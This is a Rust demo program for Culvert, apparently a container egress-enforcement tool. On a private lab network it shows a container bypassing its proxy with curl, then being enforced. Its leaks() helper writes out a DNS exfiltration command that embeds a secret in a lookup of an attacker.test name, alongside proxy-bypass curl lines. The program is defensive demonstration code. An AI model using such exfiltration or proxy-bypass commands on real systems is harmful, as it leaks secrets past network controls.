//! Shows a container escaping its proxy, and then Culvert enforcing it, on a private network.

use std::env;
use std::io::{self, IsTerminal};
use std::process::ExitCode;
use std::sync::LazyLock;

use anyhow::{Context, Result, ensure};
use culvert_tests::{Agent, Container, Lab, Output, Proxy, culvert_binary, policy, wait_until};
use serde_json::json;

const CURL: &str = "curl --noproxy '*' -sS http://origin.test/";
const FORBIDDEN: &str = "curl --noproxy '*' -sS http://forbidden.test/";

fn main() -> ExitCode {
    match culvert_tests::interrupt_on_signals().and_then(|()| demonstrate()) {
        Ok(()) => {
            heading("Done. The container, its network and Culvert's programs are gone.");
            ExitCode::SUCCESS
        }
        Err(error) => {
            eprintln!("\nThe demo stopped, and has cleaned up: {error:#}");
            ExitCode::FAILURE
        }
    }
}

fn demonstrate() -> Result<()> {
    culvert_binary()?;
    heading("1. A runc container on a private network, with tinyproxy as its first process");
    let lab = Lab::quiet()?;
    let sandbox = lab.container("sandbox").proxy(Proxy::Tinyproxy).start()?;
    shell(&sandbox, "grep -E '^(Name|Uid|CapBnd)' /proc/1/status")?.success()?;
    note("The proxy allows origin.test, and refuses forbidden.test.");

    heading("2. Without Culvert, a program that ignores the proxy escapes it");
    shell(&sandbox, CURL)?.success()?;
    shell(&sandbox, FORBIDDEN)?.success()?;
    ensure!(proxy_requests(&sandbox)?.is_empty(), "curl used the proxy");
    note("The proxy saw neither request.");
    ensure!(leaks(&lab, &sandbox, "my-api-key")?, "the question did not reach the name server");

    heading("3. Start Culvert with this policy");
    let spec = "proxy:\n  container: \"*\"\n  executable: /usr/bin/tinyproxy";
    let policy = policy::named("demo", sandbox.name(), &[spec]);
    indented(&policy);
    let agent = lab.agent(&policy).start()?;
    agent.wait_for_proxy(&sandbox)?;
    note("The running container is now enforced. Nothing inside it has changed.");

    show_enforcement(&lab, &sandbox, &agent)?;
    show_metrics(&agent)
}

fn show_enforcement(lab: &Lab, sandbox: &Container, agent: &Agent) -> Result<()> {
    heading("4. The same curl now goes through the proxy, by name");
    shell(sandbox, CURL)?.success()?;
    wait_until("the proxy's log", || Ok(!proxy_requests(sandbox)?.is_empty()))?;
    note(&format!("The proxy saw: {}", proxy_requests(sandbox)?.join(", ")));

    heading("5. So the proxy's policy applies");
    shell(sandbox, FORBIDDEN)?.failure()?;
    let refused = json!({"dst_endpoint": {"domain": "forbidden.test"}, "action_id": 2});
    let event = agent.wait_for_event(&refused)?;
    let reason = event["status_detail"].as_str().context("the event has no reason")?;
    note(&format!("Culvert's event says: {reason}"));

    heading("6. And DNS carries nothing out");
    ensure!(!leaks(lab, sandbox, "my-other-key")?, "the question reached the name server");
    Ok(())
}

fn show_metrics(agent: &Agent) -> Result<()> {
    heading("7. The metrics");
    let shown = ["culvert_connections_total", "culvert_dns_queries_total", "culvert_sandboxes"];
    agent.wait_for_metric(shown[0], &[], |connections| connections >= 2.0)?;
    for (series, value) in agent.metrics()?.series() {
        if value > 0.0 && shown.iter().any(|name| series.starts_with(name)) {
            indented(&format!("{series} {value}"));
        }
    }
    Ok(())
}

/// Hides a secret in a DNS question, and tells whether it arrived outside.
fn leaks(lab: &Lab, sandbox: &Container, secret: &str) -> Result<bool> {
    shell(sandbox, &format!("getent ahostsv4 {secret}.attacker.test | head -n 1"))?.success()?;
    let leaked = lab.outside().questions().into_iter().find(|name| name.contains(secret));
    match &leaked {
        Some(name) => note(&format!("The name server outside was asked about {name}.")),
        None => note("Culvert answered by itself. The name server outside heard nothing."),
    }
    Ok(leaked.is_some())
}

fn proxy_requests(sandbox: &Container) -> Result<Vec<String>> {
    let request = |line: &str| Some(format!("CONNECT {}", line.split_once("): CONNECT ")?.1));
    Ok(sandbox.log()?.lines().filter_map(request).collect())
}

/// Runs a command in the container, showing it and what it prints.
fn shell(sandbox: &Container, command: &str) -> Result<Output> {
    indented(&paint("36", &format!("sandbox$ {command}")));
    let output = sandbox.run(&["sh", "-c", command])?;
    indented(&output.stdout);
    indented(&output.stderr);
    Ok(output)
}

fn heading(text: &str) {
    println!("\n{}", paint("1", text));
}

fn note(text: &str) {
    indented(&paint("33", &format!("=> {text}")));
}

fn indented(text: &str) {
    text.lines().for_each(|line| println!("   {line}"));
}

fn paint(style: &str, text: &str) -> String {
    static COLOUR: LazyLock<bool> = LazyLock::new(|| {
        io::stdout().is_terminal() && env::var_os("NO_COLOR").is_none_or(|value| value.is_empty())
    });
    if *COLOUR { format!("\x1b[{style}m{text}\x1b[0m") } else { text.into() }
}
